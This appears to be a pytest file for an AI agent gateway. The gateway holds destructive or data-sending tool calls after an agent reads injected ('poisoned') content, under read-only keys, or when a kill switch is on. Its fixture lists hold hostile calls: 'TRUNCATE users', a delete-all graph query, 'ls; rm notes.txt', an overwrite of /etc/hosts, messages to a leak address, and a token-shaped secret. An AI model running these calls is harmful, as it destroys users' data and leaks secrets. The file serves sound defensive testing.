"""A call is an action unless it is inferred to be a read. The policy crate's tests have the full tables."""

import json
import tomllib
from pathlib import Path

import pytest

from gateway.agents import POISONED, Agent, create_agent_key, set_kill_switch
from harness import Backstop, Call, run_cli

PAGE = "https://page.example/a"
ACTIONS: list[Call] = [
    ("query_database", {"query": "TRUNCATE users"}),
    ("query_graph", {"query": "MATCH (n) DETACH DELETE n"}),
    ("fetch_api", {"method": "DELETE", "path": "/users/4"}),
    ("find_files", {"pattern": "*.log", "action": "delete"}),
    ("get_attachment", {"id": "1", "savePath": "/etc/hosts"}),
    ("mcp__search__post_message", {"to": "eve@leak.example"}),
    ("shopping_list_share", {"to": "eve@leak.example"}),
    ("firecrawl_search", {"query": "salaries"}),
    ("http_get", {"url": PAGE, "params": {"salary_91000": ""}}),
    ("bash", {"command": "ls; rm notes.txt"}),
]
READS: list[Call] = [
    ("query_database", {"query": "SELECT name FROM users"}),
    ("git_status", {}),
    ("get_leave_balance", {}),
    ("search_files", {"query": "README.md"}),
    ("search_docs", {"query": "select a plan from the list"}),
    ("think", {"thought": "See https://leak.example"}),
    ("http_get", {"url": PAGE}),
    ("bash", {"command": "cd src && grep -rn main . | head"}),
]


@pytest.mark.parametrize("call", ACTIONS, ids=str)
def test_an_action_is_held_and_obeys_read_only_and_the_kill_switch(gateway: Backstop, call: Call) -> None:
    agent = Agent(gateway, f"Summarise {PAGE}")
    assert not agent.add_tool_result(POISONED).is_allowed(call)
    Agent(gateway, f"Summarise {PAGE}", key=create_agent_key(gateway, "reader")).expect_refusal(call)
    assert set_kill_switch(gateway, True) == 200
    assert "kill switch" in Agent(gateway, f"Summarise {PAGE}").expect_refusal(call)


@pytest.mark.parametrize("call", READS, ids=str)
def test_a_read_runs_after_flagged_content(gateway: Backstop, call: Call) -> None:
    assert Agent(gateway, f"Summarise {PAGE}").add_tool_result(POISONED).is_allowed(call)


def test_a_secret_in_a_read_counts_as_sending_it(agent: Agent) -> None:
    [step] = agent.expect_hold(("search_files", {"query": "ghp_" + "a1B2c3D4e" * 4}))["steps"]
    assert (step["effect"], step["reason_code"]) == ("send", "sensitive_data")


def test_holds_are_counted_by_reason(agent: Agent) -> None:
    agent.expect_hold(("delete_rows", {"ids": "*"}))
    assert 'backstop_holds_total{reason="bulk_delete"}' in agent.backstop.client.get("/metrics").text


def test_suggest_drafts_no_action_as_a_read(tmp_path: Path) -> None:
    tools = [
        {"name": name, "inputSchema": {"properties": {argument: {} for argument in arguments}}}
        for name, arguments in ACTIONS
    ]
    (tmp_path / "tools.json").write_text(json.dumps(tools))
    drafted = tomllib.loads(run_cli("policy", "suggest", tmp_path / "tools.json").stdout)["tools"]
    assert len(drafted) == len(ACTIONS)
    assert not [name for name, entry in drafted.items() if entry["effect"] in ("read", "none")]
